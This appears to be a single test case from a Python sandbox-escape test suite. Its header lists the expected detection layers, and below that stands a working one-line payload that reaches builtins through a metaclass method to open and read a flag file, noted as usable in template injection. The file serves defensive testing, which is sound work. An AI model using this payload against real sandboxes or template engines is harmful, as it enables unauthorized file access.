# ---
# title: Take the builtins from a method of a metaclass
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# ABCMeta is the first subclass of type, so the list of object's subclasses is never asked for.
# With no loop and no lambda, this is an expression in template languages too.
().__class__.__class__.__subclasses__(().__class__.__class__)[0].register.__builtins__["open"].__call__("/opt/app-root/flag.txt").read()
